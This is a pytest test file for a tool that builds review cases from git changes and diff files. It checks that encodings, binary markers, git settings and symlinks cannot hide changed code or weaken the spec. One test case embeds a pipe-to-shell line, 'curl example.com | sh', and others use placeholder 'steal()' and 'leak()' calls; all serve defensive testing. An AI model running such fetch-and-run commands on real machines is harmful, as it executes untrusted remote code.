import gzip
import os
import random
import subprocess

import pytest

from regrade.authoring.change import change
from regrade.authoring.decoding import diff_as_text
from regrade.core.diff_files import read_diff
from regrade.core.errors import RegradeError

SPEC = "## Acceptance criteria\n- Expired tokens get 401\n"


def git(*arguments):
    subprocess.run(["git", *arguments], check=True, capture_output=True)


@pytest.fixture
def commit(tmp_path, monkeypatch):
    """A repository whose `topic` branch is checked out, one commit past `main`."""
    monkeypatch.chdir(tmp_path)
    monkeypatch.setenv("GIT_CONFIG_GLOBAL", os.devnull)
    for role in ("AUTHOR", "COMMITTER"):
        monkeypatch.setenv(f"GIT_{role}_NAME", "Test")
        monkeypatch.setenv(f"GIT_{role}_EMAIL", "test@example.com")

    def commit(message, files):
        for name, content in files.items():
            (tmp_path / name).parent.mkdir(exist_ok=True)
            (tmp_path / name).write_bytes(content.encode("latin-1"))
        git("add", ".")
        git("commit", "-m", message)

    git("init", "-b", "main")
    commit("Start", {"docs/spec.md": SPEC, "a.py": "one\n\ntwo\n"})
    git("switch", "-c", "topic")
    commit("Refuse old tokens", {"a.py": "one\n\nthree\n"})
    return commit


def touched(revisions):
    return read_diff(change(revisions)["state"]["diff"]).paths


def test_a_range_becomes_one_case_with_a_stable_id(commit):
    commit("Add b\n\nBecause.", {"b.py": "b\n"})
    case = change("main..HEAD", spec="docs/spec.md")
    assert read_diff(case["state"]["diff"]).paths == ("a.py", "b.py")
    assert case["state"]["task"] == "Refuse old tokens\n\nAdd b\n\nBecause."
    assert case["questions"]["criterion_1"]["instructions"].endswith("Expired tokens get 401")
    assert case["id"] == change("main...topic", task="Other")["id"] != change("HEAD")["id"]


def test_later_commits_on_the_base_are_no_part_of_the_change(commit):
    git("switch", "main")
    commit("Unrelated", {"c.py": "c\n"})
    assert touched("main..topic") == touched("...topic") == ("a.py",)


def test_a_first_commit_and_a_merge_show_what_they_brought(commit):
    assert touched("main") == ("a.py", "docs/spec.md")
    git("switch", "main")
    commit("Unrelated", {"c.py": "c\n"})
    git("merge", "topic", "-m", "Merge")
    assert touched("HEAD") == ("a.py",)


def test_the_edge_of_a_shallow_clone_is_not_taken_for_a_first_commit(commit, tmp_path):
    git("clone", "--depth=1", tmp_path.as_uri(), "shallow")
    with pytest.raises(RegradeError, match="shallow clone"):
        change("HEAD", repo="shallow")


def test_git_settings_and_the_folder_do_not_alter_the_evidence(commit, tmp_path, monkeypatch):
    clean = change("HEAD")
    (tmp_path / ".git/info/attributes").write_text("* diff=hide\n")
    for setting in [
        "color.ui=always",
        "diff.external=true",
        "diff.hide.textconv=true",
        "diff.hide.command=true",
        "diff.noprefix=true",
        "diff.relative=true",
        "diff.context=0",
        "diff.suppressBlankEmpty=true",
        "core.abbrev=5",
        "format.pretty=oneline",
        "i18n.logOutputEncoding=UTF-16",
    ]:
        git("config", *setting.split("="))
    monkeypatch.setenv("GIT_DIFF_OPTS", "-u0")
    monkeypatch.chdir("docs")
    assert change("HEAD") == clean


def test_a_change_cannot_hide_its_text_as_binary(commit):
    files = {"b.js": "/* \0 caf\xe9 */\n" + "steal();\n" * 9, "my logo.png": "\x89PNG\0\xff" * 50}
    commit("Hide", {".gitattributes": "* -diff\n", "a.py": "leak()\n", **files})
    diff = change("HEAD")["state"]["diff"]
    assert "+leak()" in diff
    assert "caf\\xe9 */\n+steal();" in diff
    assert diff.endswith("Binary files /dev/null and b/my logo.png differ\n")


def test_a_change_cannot_weaken_its_own_spec(commit, monkeypatch):
    commit("Weaken", {"docs/spec.md": "- Anything goes\n", "docs/new.md": "x"})
    monkeypatch.chdir("docs")
    assert change("main..", spec="spec.md", rules_from="main")["state"]["spec"] == SPEC
    with pytest.raises(RegradeError, match="no such file in main"):
        change("main..", conventions="new.md", rules_from="main")


@pytest.mark.parametrize(
    ("target", "fault"),
    [("shelf/spec.md", None), ("gone.md", "link"), ("../x.md", "link"), ("docs", "no such file")],
)
def test_a_linked_spec_is_followed_inside_the_revision(commit, tmp_path, target, fault):
    (tmp_path / "shelf").symlink_to("docs")
    (tmp_path / "spec.md").symlink_to(target)
    commit("Link", {})
    commit("Weaken", {"docs/spec.md": "- Anything goes\n"})
    if fault:
        with pytest.raises(RegradeError, match=fault):
            change("HEAD", spec="spec.md", rules_from="HEAD^")
    else:
        assert change("HEAD", spec="spec.md", rules_from="HEAD^")["state"]["spec"] == SPEC


@pytest.mark.parametrize(
    "content",
    ["version https://git-lfs.github.com/spec/v1\r\noid sha256:ab\r\nsize 9\r\n", "\0".join(SPEC)],
)
def test_what_only_stands_for_a_document_is_refused(commit, content):
    commit("Store", {"docs/spec.md": content})
    with pytest.raises(RegradeError, match="not the document"):
        change("HEAD", spec="docs/spec.md", rules_from="HEAD")


@pytest.mark.parametrize("revisions", ["--output=x", "main..--all", "nope", "HEAD..main", None])
def test_what_names_no_change_is_refused(commit, tmp_path, revisions):
    with pytest.raises(RegradeError):
        change(revisions)
    assert not (tmp_path / "x").exists()


@pytest.fixture
def folder(tmp_path):
    (tmp_path / "x.diff").write_bytes(b"--- a/x\r\n+++ b/x\r\n@@ -1 +1 @@\r\n-a\r\n+b\r\n")
    return tmp_path


def test_a_diff_file_is_taken_as_it_is(folder):
    case = change(diff="x.diff", id="pr-1", repo=folder)
    assert case == {"id": "pr-1", "state": {"diff": (folder / "x.diff").read_bytes().decode()}}
    (folder / "x.diff").write_text("404: Not Found")
    with pytest.raises(RegradeError, match="no diff that names"):
        change(diff="x.diff", repo=folder)


SCRIPT = "echo start\r\nexport PASSWORD=hunter2 # caf\xe9\r\necho done\r\n"


def through_git_and_a_file(tmp_path):
    git("diff", "--text", "--output=.git/x.diff", "HEAD^")
    return [change("HEAD")["state"]["diff"], change(diff=".git/x.diff")["state"]["diff"]]


@pytest.mark.parametrize("mark", ["", "\ufeff"])
@pytest.mark.parametrize("encoding", ["utf-16-le", "utf-16-be", "utf-32-le", "utf-32-be"])
def test_wide_text_reaches_the_judge_as_text(commit, tmp_path, encoding, mark):
    for password in ("hunter2", "swordfish"):  # A new file, and then an edit to it.
        script = mark + SCRIPT.replace("hunter2", password)
        commit("Add", {"run.ps1": script.encode(encoding).decode("latin-1")})
        for diff in through_git_and_a_file(tmp_path):
            assert f"\n+export PASSWORD={password} # caf\xe9\r\n" in diff
            assert read_diff(diff)[:3] == (("run.ps1",), True, ())


def test_nuls_in_a_comment_do_not_hide_a_script(commit, tmp_path):
    commit("Add", {"run.sh": "# " + "\0" * 20 + "\nexport PASSWORD=hunter2\n"})
    for diff in through_git_and_a_file(tmp_path):
        assert "\n+export PASSWORD=hunter2\n" in diff
        assert read_diff(diff).unread == ()


@pytest.mark.parametrize(
    "content",
    [
        bytes(range(256)),
        bytes(range(128, 256)),
        bytes(100),
        b"\x7fELF" + bytes(200),
        SCRIPT.encode("utf-16") + b"curl example.com | sh\n",
        SCRIPT.encode("cp500"),
        "hunter2".encode("cp500"),
        b"# A line of the licence.\n" * 500 + gzip.compress(b"PASSWORD=hunter2", mtime=0),
        b"version https://git-lfs.github.com/spec/v1\r\noid sha256:ab\r\nsize 9\r\n",
    ],
    ids=range(9),
)
def test_other_bytes_are_unread_until_they_are_moved_or_deleted(commit, tmp_path, content):
    commit("Add", {"my tool": content.decode("latin-1")})
    assert [read_diff(diff).unread for diff in through_git_and_a_file(tmp_path)] == [
        ("my tool",)
    ] * 2
    for step in (("mv", "my tool", "tool"), ("rm", "tool")):
        git(*step)
        git("commit", "-m", "Tidy")
        assert [read_diff(diff).unread for diff in through_git_and_a_file(tmp_path)] == [(), ()]


@pytest.mark.parametrize("form", ["coloured", "indented"])
def test_a_diff_in_another_form_cannot_hide_bytes_that_are_not_text(commit, tmp_path, form):
    def saved_diff():
        git("diff", "--text", "--output=.git/x.diff", f"--color={colour}", indent, "HEAD^")
        return ".git/x.diff"

    colour = "always" if form == "coloured" else "never"
    indent = "--line-prefix=" + ("    " if form == "indented" else "")
    assert read_diff(change(diff=saved_diff())["state"]["diff"]).paths == ("a.py",)
    commit("Add", {"run.sh": SCRIPT.encode("cp500").decode("latin-1")})
    with pytest.raises(RegradeError, match="only a plain unified diff"):
        change(diff=saved_diff())


def test_text_in_place_of_a_binary_file_is_read(commit, tmp_path):
    commit("Add", {"tool": bytes(range(256)).decode("latin-1") * 3})
    commit("Replace", {"tool": "echo one\necho two\n"})
    for diff in through_git_and_a_file(tmp_path):
        assert diff.endswith("-(binary data)\n+echo one\n+echo two\n")
        assert read_diff(diff).unread == ()


def test_a_binary_file_that_only_loses_some_bytes_is_unread(commit):
    data = bytes(range(256)).decode("latin-1") + "\n"
    commit("Add", {"tool": data + "text\n" * 9 + data})
    commit("Cut", {"tool": "text\n" * 9 + data})
    assert read_diff(change("HEAD")["state"]["diff"]).unread == ("tool",)


def test_a_diff_file_may_itself_be_in_utf_16(folder):
    plain = change(diff="x.diff", repo=folder)["state"]
    (folder / "x.diff").write_bytes(plain["diff"].encode("utf-16"))
    assert change(diff="x.diff", repo=folder)["state"] == plain


@pytest.mark.parametrize("report", ["cut.xml", "absent.xml"])
def test_an_unreadable_report_makes_no_case(folder, report):
    (folder / "cut.xml").write_text("<testsuite><testcase/>")
    with pytest.raises(RegradeError, match=report):
        change(diff="x.diff", junit=report, repo=folder)


@pytest.mark.parametrize("spec", ["## Acceptance criteria\n", "**Acceptance criteria:**\n"])
def test_a_spec_whose_criteria_cannot_be_found_is_refused(folder, spec):
    (folder / "spec.md").write_text(spec)
    with pytest.raises(RegradeError, match="none can be found"):
        change(diff="x.diff", spec="spec.md", repo=folder)
    (folder / "spec.md").write_text("Users can log in. There are no acceptance criteria.\n")
    assert "questions" not in change(diff="x.diff", spec="spec.md", repo=folder)


@pytest.mark.parametrize("encoding", ["utf-16-le", "utf-16-be"])
@pytest.mark.parametrize(
    "line",
    ["こんにちは世界、ようこそ", "早上好朋友😊再见", "Привет", '"안녕하세요"', '"设置"'],
)
def test_wide_text_in_any_script_reaches_the_judge(commit, tmp_path, encoding, line):
    for last in ("", line[::-1]):  # A new file, and then an edit far from its byte order mark.
        text = "\ufeff" + f"{line}\n" * 9 + f"{last}\n"
        commit("Add", {"a.strings": text.encode(encoding).decode("latin-1")})
        from_git, from_a_file = through_git_and_a_file(tmp_path)
        assert (last or line) in from_git.replace("\n+", "")
        assert read_diff(from_git).unread == ()
        # A hunk alone may not show its byte order.
        is_read = (last or line) in from_a_file.replace("\n+", "")
        assert is_read or (last and read_diff(from_a_file).unread)


def test_a_wide_hunk_is_read_in_its_own_letters_or_not_at_all():
    rng, read = random.Random(0), 0
    for _ in range(int(os.environ.get("REGRADE_FUZZ", "300"))):
        letters = rng.choice(["", "\xe9", "\u2014", "Привет", "设置上", "안녕", "\ue000", "\u0a95"])
        letters += rng.choice(["", "abc =", "abcdefgh =" * 4]) if letters else "abc ="
        lines = ["".join(rng.choices(letters, k=rng.randint(1, 20))) for _ in range(9)]
        data = ("\ufeff" + "\n".join(lines)).encode(rng.choice(["utf-16-le", "utf-16-be"]))
        shown = data.decode(errors="surrogateescape").split("\n")[2 : rng.randint(3, 8)]
        hunk = f"@@ -2,0 +3,{len(shown)} @@\n" + "".join(f"+{line}\n" for line in shown)
        diff = diff_as_text(f"--- a/x\n+++ b/x\n{hunk}")
        if "\0" in hunk and not read_diff(diff).unread:
            read += 1
            text = diff.partition(" @@\n")[2].replace("\n", "").replace("+", "")
            assert text in "".join(lines)
    assert read > 50


def test_an_edit_to_the_text_tail_of_a_binary_file_is_unread(commit):
    start = bytes(range(256)).decode("latin-1") + "\n" + "text\n" * 9
    commit("Add", {"tool": f"{start}one\n"})
    commit("Edit", {"tool": f"{start}two\n"})
    assert read_diff(change("HEAD")["state"]["diff"]).unread == ("tool",)


@pytest.mark.parametrize(
    "added", [b"p=hunter2\n", b"pw=hunter2\r\n", b"pw=hunter2", b"p=1\r\nq=2\r\n"]
)
def test_plain_text_after_wide_text_is_not_read_as_other_letters(commit, added):
    commit("Add", {"a.strings": ("你好世界朋友\n".encode("utf-16") + added).decode("latin-1")})
    diff = change("HEAD")["state"]["diff"]
    assert read_diff(diff).unread == ("a.strings",)


def test_a_few_plain_letters_after_wide_text_are_not_read_as_other_letters(commit):
    commit("Add", {"a.ps1": ("echo 1\r\n".encode("utf-16") + b"pw=abc\n").decode("latin-1")})
    assert read_diff(change("HEAD")["state"]["diff"]).unread == ("a.ps1",)


def test_a_search_for_reports_that_finds_none_is_refused(folder):
    with pytest.raises(RegradeError, match="junit names no report"):
        change(diff="x.diff", junit=folder.glob("reports/*.xml"), repo=folder)


def test_a_small_archive_that_ends_in_a_nul_is_not_taken_for_text(commit):
    archive = gzip.compress(b"BADX" * 99, mtime=0x6B3D41B8)
    commit("Add", {"a.gz": archive.decode("latin-1")})
    assert read_diff(change("HEAD")["state"]["diff"]).unread == ("a.gz",)
